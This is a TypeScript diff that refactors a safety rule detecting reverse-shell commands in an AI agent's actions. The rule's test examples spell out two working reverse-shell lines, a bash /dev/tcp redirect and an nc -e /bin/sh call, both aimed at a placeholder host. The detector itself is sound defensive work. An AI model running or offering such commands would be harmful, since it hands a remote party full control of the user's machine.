@@ -1,8 +1,8 @@
 import { re } from "../../../base/regexp.ts";
-import { patternRule } from "../../scan/patterns.ts";
+import type { PatternRule } from "../../scan/patterns.ts";
 import { ARGUMENTS, SHELL } from "./vocabulary.ts";
 
-export const reverseShell = patternRule({
+export const reverseShell: PatternRule = {
   id: "safety/reverse-shell",
   summary: "A command hands a shell to another machine.",
   explanation: "Whoever is at the other end can then do all that the agent's user can.",
@@ -23,4 +23,4 @@ export const reverseShell = patternRule({
     fires: ["bash -i >& /dev/tcp/host.example/9 0>&1", "nc host.example 9 -e /bin/sh"],
     passes: ["nc -z localhost 5432", "echo > /dev/tcp/localhost/5432"],
   }),
-});
+};
